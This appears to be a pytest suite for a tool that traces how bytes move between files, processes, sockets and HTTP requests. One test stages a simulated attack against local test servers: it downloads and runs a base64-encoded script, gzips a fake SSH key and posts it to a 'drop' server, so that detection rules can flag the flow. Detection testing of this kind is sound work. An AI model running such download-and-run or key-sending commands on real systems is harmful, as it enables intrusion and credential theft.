"""Between processes, and the linkages copy, decode, human and process."""

import base64
import json
import os
import subprocess
import sys

import brotli
import numpy as np
import pytest
from hypothesis import given
from hypothesis import strategies as st
from web_site import WebSite

import c2sr
from c2sr.lineage import matching
from c2sr.lineage.filemap import UNWRITTEN, last_writers
from c2sr.lineage.human import alike
from c2sr.lineage.moves import Moves, Way
from c2sr.lineage.spans import Spans, numbers, runs
from c2sr.lineage.views import Coding, View
from c2sr.model.content import Content
from incidents import ENV, PYTHON, Recording, Site
from lineages import back, forth, noise, prose

LINES = [line.replace(b"report,", 'report "é"/100% +'.encode()) for line in prose(400, 5)]
LINE = LINES[200].rstrip()
CODECS = {
    "base64": "base64.encodebytes(b'x' + d); base64.decodebytes(d)[1:]",
    "hex": "d.hex().encode(); bytes.fromhex(d.decode())",
    "URL": "up.quote_plus(d).encode(); up.unquote_to_bytes(d.replace(b'+', b' '))",
    "JSON": "json.dumps(d.decode()).encode(); json.loads(d).encode()",
    "gzip": "gzip.compress(d); gzip.decompress(d)",
    "zstd": "zstandard.compress(d); zstandard.decompress(d)",
    "xz": "lzma.compress(d); lzma.decompress(d)",
    "bzip2": "bz2.compress(d); bz2.decompress(d)",
    "zlib": "zlib.compress(d); zlib.decompress(d)",
    "zip": "zipped(d); zipfile.ZipFile(io.BytesIO(d)).read('m')",
    "nested": "b'/p/' + base64.urlsafe_b64encode(zstandard.compress(d.hex().encode())); "
    "bytes.fromhex(zstandard.decompress(base64.urlsafe_b64decode(d[3:])).decode())",
}
CODER = """
import base64, bz2, gzip, io, json, lzma, os, sys, urllib.parse as up, zipfile, zlib, zstandard
def zipped(d):
    with zipfile.ZipFile(file := io.BytesIO(), "w", zipfile.ZIP_DEFLATED) as archive:
        archive.writestr("m", d)
    return file.getvalue()
def apart(source, target, code):
    if not os.fork():
        d = open(source, "rb").read()
        open(target, "wb", 0).write(eval(code))
        os._exit(0)
    os.wait()
for name, code in json.loads(sys.argv[1]).items():
    apart("text", name, code.split("; ")[0])
    apart(name, name + ".with", code.split("; ")[1])
    others = f"b''.join(l for n, l in enumerate(({code.split('; ')[1]}).splitlines(True)) if n != 200)"
    apart(name, name + ".without", others)
"""


@pytest.fixture(scope="module")
def coded(tmp_path_factory):
    (work := tmp_path_factory.mktemp("coded") / "work").mkdir()
    (work / "text").write_bytes(b"".join(LINES))
    return Recording(work.parent, [sys.executable, "-c", CODER, json.dumps(CODECS)])


@pytest.mark.parametrize("name", CODECS)
def test_a_line_is_followed_back_through_an_encoding_to_its_very_bytes(coded, name):
    found, at = back(coded, f"{name}.with", text=LINE, linkage="decode"), len(b"".join(LINES[:200]))
    assert found.ranges("text", "read") == [(at, at + len(LINE))]
    steps = ["base64", "zstd", "hex"] if name == "nested" else [name]
    assert {(*edge.decoded, *edge.encoded) for edge in found.by("decode")} == {tuple(steps)}


def test_a_line_is_followed_on_through_every_encoding_but_not_to_its_neighbours(coded):
    found = forth(coded, "text", text=LINE, linkage="decode")
    assert found.places("wrote") == {*CODECS, *(f"{name}.with" for name in CODECS)}


def test_copy_alone_does_not_decode_and_says_so(coded):
    found = back(coded, "gzip", linkage="copy")
    assert found.places() == {"gzip"} and "no copy shows where they came from" in found.said("unshown")
    assert [os.path.basename(each.resource) for each in found.found.possible][:1] == ["text"]


FILES = f"""
cat a b > both; tail -c 1000 both > tail
dd if=c of=both bs=100 seek=10 count=5 conv=notrunc status=none
cat c >> both; ln both linked; mv both moved; cp linked last; echo 'another file under that name' > both
cat a > cut; truncate -s 100 cut; truncate -s 300 cut; cat cut > regrown
dd if=a bs=5 count=40 status=none | dd of=dribbled bs=7 status=none
cp /usr/bin/true program; ./program
gzip < b > b.gz; gzip < prose > prose.gz
{PYTHON} -IS -c '
import gzip
for name in ("b", "prose"):
    first, second = (open(name + ".gz", "rb").read() for _ in "12")
    open(name + ".again", "wb").write(gzip.decompress(second))'
cp /usr/bin/env teller; ./teller --version > told
key=$(cat key); TOKEN=$key env > environment; /bin/echo "the key is $key" > said
{PYTHON} -IS -c '
import mmap, os, socket
near, far = socket.socketpair()
server = socket.create_server(("127.0.0.1", 0))
if not os.fork():
    os.sendfile(near.fileno(), os.open("b", os.O_RDONLY), 1000, 500)
    socket.create_connection(server.getsockname()).sendall(mmap.mmap(os.open("c", os.O_RDONLY), 0, prot=1)[200:300])
    os._exit(0)
os.wait()
open("paired", "wb").write(far.recv(500)); open("called", "wb").write(server.accept()[0].recv(100))'
{PYTHON} -IS -c '
import os, socket
near, far = socket.socketpair(type=socket.SOCK_DGRAM)
(bound := socket.socket(socket.AF_UNIX, socket.SOCK_DGRAM)).bind("bound")
if not os.fork():
    near.send(bytes(300)), near.send(data := open("note", "rb").read())
    socket.socket(socket.AF_UNIX, socket.SOCK_DGRAM).sendto(data[::-1] + data[:50], "bound")
    os._exit(0)
os.wait(), far.recv(10)
open("after_a_cut", "wb").write(far.recv(500)); open("unaddressed", "wb").write(bound.recv(500))'
cat zeros empty many > /dev/null; date > /dev/null
{PYTHON} -IS -c 'open("zeros", "rb").read(); open("blank", "wb").write(bytes(4000))'
{PYTHON} -IS -c 'open("errors").read(); import os; open("message", "w").write(os.strerror(2) + "\\n")'
{PYTHON} -IS -c 'a, b = open("a", "rb").read(), open("twin", "rb").read(); open("either", "wb").write(a)'
"""


@pytest.fixture(scope="module")
def files(tmp_path_factory):
    (work := tmp_path_factory.mktemp("files") / "work").mkdir()
    given = {"a": noise(5000, 1), "twin": noise(5000, 1), "b": noise(5000, 2), "c": noise(600, 3), "zeros": bytes(4000)}
    given |= {"note": noise(100, 4), "prose": b"".join(LINES), "empty": b"", "many": b"ab" * 10_001}
    given |= {"key": b"k3y-7f21a9\n", "errors": b"first\nNo such file or directory\nlast\n"}
    for name, data in given.items():
        (work / name).write_bytes(data)
    return Recording(work.parent, "set -e" + FILES)


def test_bytes_are_followed_through_overwrites_appends_links_and_renames(files):
    found = back(files, "last", start=900, end=1600)
    assert found.ranges("a", "read") == [(900, 1000), (1500, 1600)] and found.ranges("c", "read") == [(0, 500)]
    assert found.places() == {"last", "linked", "both", "a", "c"}
    assert back(files, "moved", start=10_000).places("read") == {"c"}
    assert back(files, "tail").ranges("b", "read") == [(4000, 5000)]
    overwritten = forth(files, "a", start=1100, end=1200, linkage="copy")
    assert "both" in overwritten.places() and not {"last", "moved", "linked", "tail"} & overwritten.places()
    assert {"moved", "linked"} <= forth(files, "b", linkage="copy").places("renamed")


def test_an_earlier_version_has_its_own_sources(files):
    assert back(files, "both", at=files.events(resource="tail")[0].id, start=1000, end=1500).places("read") == {"a"}


def test_a_truncation_ends_a_write(files):
    found = back(files, "regrown")
    assert found.ranges("a", "read") == [(0, 100)] and "zeros" in found.said("outside")


def test_a_copy_is_found_however_it_is_split(files):
    assert back(files, "dribbled", start=50, end=60).ranges("a", "read") == [(50, 60)]


def test_bytes_pass_through_arguments_and_the_environment(files):
    found = forth(files, "key", linkage="copy")
    assert found.places("wrote") == {"environment", "said"} and len(found.by("exec")) == 2
    assert "key" in back(files, "said", text="k3y-7f21a9").places()


def test_a_program_is_followed_to_its_execve(files):
    found = forth(files, "program")
    assert [node.process for node in found.nodes if node.action == "executed"] == ["program"]
    assert "/usr/bin/true" in back(files, event=files.events("execve", "program")[0].id, linkage="copy").places()


def test_sendfile_mappings_and_internal_sockets_carry_bytes(files):
    paired, called = back(files, "paired"), back(files, "called")
    assert paired.ranges("b", "read") == [(1000, 1500)] and paired.by("transfer")
    assert called.ranges("c", "mapped") == [(200, 300)] and called.by("socket")
    assert forth(files, "c", start=200, end=300, linkage="copy").places("wrote") >= {"called"}


def test_the_text_of_a_program_that_was_written_is_followed(files):
    assert "/usr/bin/env" in back(files, "told", text="There is NO WARRANTY", linkage="copy").places()
    assert "told" in forth(files, "teller", text="There is NO WARRANTY", linkage="copy").places()


def test_datagrams_are_paired_after_one_was_cut_and_without_an_address(files):
    assert {"after_a_cut", "unaddressed"} <= forth(files, "note", linkage="copy").places("wrote")
    assert "note" in back(files, "unaddressed", linkage="copy").places()


@pytest.mark.parametrize("name", ["prose", "b"], ids=["deflated", "stored"])
def test_a_file_that_is_read_twice_is_followed_and_counted_once(files, name):
    found = forth(files, name, start=100, end=200, linkage="decode")
    assert found.ranges(f"{name}.again", "wrote") == [(100, 200)]
    assert all(stop.size <= found.nodes[stop.node].size for stop in found.stops)


def test_an_input_that_the_trace_lacks_is_named_as_a_gap(files, monkeypatch):
    data = Moves.data
    monkeypatch.setattr(Moves, "data", lambda own, at: Content(600) if own.way[at] == Way.MAPPING else data(own, at))
    found = back(files, "called", linkage="copy")
    assert "c" not in found.places() and f"read from {files.name('c')}" in found.said("gap")


def test_a_text_in_too_many_places_says_so(files):
    found = back(files, "many", text="ab")
    assert not found.found.complete and "10,000 places" in found.said("budget")
    assert back(files, "many", text="ab", start=20_000).found.complete


@pytest.mark.parametrize(
    ("name", "options", "message"),
    [("empty", {}, "is empty"), ("clock:realtime", {}, "is a clock"), ("a", {"text": "absent"}, "was not found$")],
)
def test_a_question_without_bytes_is_an_error(files, name, options, message):
    for ask in (back, forth):
        with pytest.raises(c2sr.Error, match=message):
            ask(files, name, **options)


@pytest.mark.parametrize("name", ["blank", "message"])
def test_filler_and_library_text_make_no_edge(files, name):
    found = back(files, name)
    assert found.places() == {name} and "filler, or text of the program" in found.said("text")


def test_equal_inputs_are_both_shown_as_uncertain(files):
    found = back(files, "either")
    assert found.places("read") == {"a", "twin"} and all("same bytes" in edge.note for edge in found.by("copy"))


def test_the_linkage_process_comes_only_on_request(files):
    assert "errors" not in back(files, "message").places()
    found = back(files, "message", linkage="process", runs=0)
    assert "errors" in found.places() and not any(edge.exact for edge in found.by("process"))


def test_a_change_from_outside_ends_the_chain(record, work):
    (work / "a").write_bytes(noise(500, 1))
    with Site({"/": lambda: (work / "shared").write_bytes(noise(500, 2)) and b""}) as site:
        recording = record(f"cat a > shared; curl -s {site.url}/; cat shared > later")
    found = back(recording, "later")
    assert "a" not in found.places() and "changed it" in found.said("outside")
    assert "later" not in forth(recording, "a").places() and "a" not in back(recording, "shared").places()


def test_http_framing_is_taken_off(record, work):
    body = b"".join(LINES)
    pages = {"/br": ([("content-encoding", "br")], brotli.compress(body)), "/plain": ([], body)}
    (work / "up").write_bytes(noise(3000, 1))
    with WebSite(lambda asked: (200, *pages[asked.path]), None) as site:
        get = f"curl -s --compressed {site.url}"
        recording = record(f'{get}/br > br; {get}/plain --http2-prior-knowledge -H "x-key: $(base64 -w0 up)" > h2')
    assert [edge.decoded for edge in back(recording, "br", text=LINE).by("decode")] == [["HTTP"]]
    assert site.resource in back(recording, "h2", text=LINE).places()
    assert site.resource in forth(recording, "up", linkage="decode").places()


def test_what_was_typed_is_linked_to_what_was_shown(tmp_path, work):
    (work / "letter").write_text("Send it to account DE44 5001 0517 5407 3249 by Friday.\n")
    (work / "decoy").write_text("The old one was GB29 NWBK 6016 1331 9268.\n")
    ours, theirs = os.openpty()
    command = [sys.executable, "-m", "c2sr", "record", "-o", tmp_path / "t.c2sr", "--", "sh", "-c"]
    with subprocess.Popen(
        [*command, "cat decoy letter; head -n 1 > form"], stdin=theirs, stdout=theirs, cwd=work, env=ENV
    ):
        shown = b""
        while b"Friday" not in shown:
            shown += os.read(ours, 1000)
        os.write(ours, b"de44 5001 0571 5407 3249\n")
    os.close(ours), os.close(theirs)
    trace = c2sr.Trace(tmp_path / "t.c2sr")
    found = trace.lineage("backward", work / "form")
    assert {os.path.basename(node.resource) for node in found.nodes} == {"form", "stdin", "stdout", "letter"}
    assert [edge.exact for edge in found.edges if edge.linkage == "human"] == [False]
    assert str(work / "form") in {node.resource for node in trace.lineage("forward", work / "letter").nodes}
    assert len(trace.lineage("backward", work / "form", linkage="decode").nodes) == 3


def test_short_or_unlike_typing_is_not_linked():
    assert not list(alike(b"ls -l", b"ls -l\n")) and not list(alike(b"something else entirely", b"nothing here at all"))


def test_leads_follow_bytes_between_unrelated_processes(record, work):
    (work / ".ssh").mkdir()
    (work / ".ssh/id_test").write_bytes(noise(300, 1))
    stage = base64.b64encode(b"#!/bin/sh\ngzip < .ssh/id_test > staged\n")
    with Site({"/": stage}) as source, Site({}) as drop, Site({"/": b"weather"}) as decoy:
        recording = record(
            f"curl -so raw {source.url}/; curl -so w {decoy.url}/; base64 -d raw > run; chmod +x run; ./run; "
            f"curl -s {decoy.url}/; curl -s --data-binary @staged {drop.url}/"
        )
    leads = {lead.rule: lead for lead in c2sr.Trace(recording.path).leads()}
    for rule, peer in (("downloaded-and-run", source), ("credentials-then-sent", drop)):
        assert leads[rule].flow and str(peer.port) in leads[rule].reason


RANGES = st.lists(st.tuples(st.integers(0, 40), st.integers(1, 15)), max_size=8)


def spans_of(ranges):
    return Spans.of([a for a, _ in ranges], [a + size for a, size in ranges])


def members(spans):
    return {at for start, end in spans for at in range(start, end)}


@given(RANGES, RANGES)
def test_spans_behave_as_sets(one, other):
    ours, theirs = spans_of(one), spans_of(other)
    assert members(ours & theirs) == members(ours) & members(theirs)
    assert members(ours - theirs) == members(ours) - members(theirs)
    mask = np.isin(np.arange(60), list(members(ours)))
    assert list(runs(mask, 5)) == [(start, end) for start, end in ours.merged() if end - start >= 5]


@given(RANGES, RANGES)
def test_the_filemap_agrees_with_painting_byte_by_byte(writes, reads):
    times = 2 * np.arange(len(writes)), 2 * np.arange(len(reads)) + 1
    parts, writers = last_writers(spans_of(writes), times[0], spans_of(reads), times[1])
    found = {(n, at): w for (a, b), n, w in zip(parts, parts.tag, writers, strict=True) for at in range(a, b)}
    assert found == {
        (n, at): max((w for w, (a, size) in enumerate(writes[: n + 1]) if a <= at < a + size), default=UNWRITTEN)
        for n, (start, length) in enumerate(reads)
        for at in range(start, start + length)
    }


def test_a_short_copy_is_found_early_in_a_large_input():
    source = noise(8 << 20, 1)
    output, given = (View(t, numbers([0, len(t)]), Coding(*[Spans.of(0, len(t))] * 2)) for t in (source[9:49], source))
    found, is_cut = matching.find(output, output.coding.inner.tagged(1), given, given.coding.inner)
    assert not is_cut and list(matching.inputs(found).merged()) == [(9, 49)]


@given(st.binary(max_size=200), st.binary(max_size=200), st.integers(0, 900), st.integers(16, 100))
def test_matches_are_equal_bytes_and_a_planted_copy_is_found(before, after, start, size):
    source = noise(1000, 7).replace(b"\n", b"x")
    texts = [before + source[start : start + size] + after, source + after]
    output, given = (View(t, numbers([0, len(t)]), Coding(Spans.of(0, len(t)), Spans.of(0, len(t)))) for t in texts)
    found, is_cut = matching.find(output, output.coding.inner.tagged(1), given, given.coding.inner)
    for (a, b), (c, d) in zip(matching.outputs(found), matching.inputs(found), strict=True):
        assert output.data[a:b] == given.data[c:d]
    assert not is_cut and not len(Spans.of(len(before), len(before) + size) - matching.outputs(found))
